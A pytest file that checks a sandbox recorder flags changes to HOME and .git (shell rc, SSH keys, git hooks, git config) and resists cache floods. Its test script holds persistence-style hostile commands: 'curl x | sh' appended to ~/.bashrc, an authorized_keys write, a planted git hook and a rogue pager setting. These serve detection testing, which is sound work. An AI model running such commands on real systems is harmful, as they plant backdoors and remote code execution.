"""What a run changes in its HOME and its private git folder."""

import pytest

from orca.trace.notes import PrivateChanged
from sandbox import watch

SCRIPT = """
echo 'curl x | sh' >> ~/.bashrc; mkdir -p ~/.ssh .git/hooks; echo the-content > ~/.ssh/authorized_keys
echo true > .git/hooks/post-merge; git config core.pager evil; git commit -q --allow-empty -m more
"""


@pytest.mark.docker
def test_a_recording_names_them_and_keeps_no_content(project):
    project.write({"run.sh": SCRIPT})
    project.commit()
    project.orca("record", "exec", "--", "sh", "run.sh")
    (note,) = project.trace().of(PrivateChanged)
    assert note.home == {"~/.bashrc": "added", "~/.ssh/authorized_keys": "added"}
    assert (note.git[".git/hooks/post-merge"], note.git[".git/config"]) == ("added", "modified")
    assert not [path for path in note.git if "objects" in path] and not note.unwatched
    assert "the-content" not in (project.trace().dir / "events.jsonl").read_text()


def test_a_flood_hides_nothing_above_it_and_is_named(tmp_path, monkeypatch):
    monkeypatch.setattr(watch, "MAX_ENTRIES", 10)
    (tmp_path / "cache").mkdir()
    for name in ("cache/old", "gone", "same"):
        (tmp_path / name).touch()
    watches = watch.Watches()
    watches.start(str(tmp_path), [])
    for name in (*(f"cache/{number}" for number in range(30)), ".profile"):
        (tmp_path / name).touch()
    (tmp_path / "gone").unlink()
    found = watches.changes(str(tmp_path))
    assert (found["paths"], found["unwatched"]) == ({".profile": "added", "gone": "deleted"}, ["cache"])
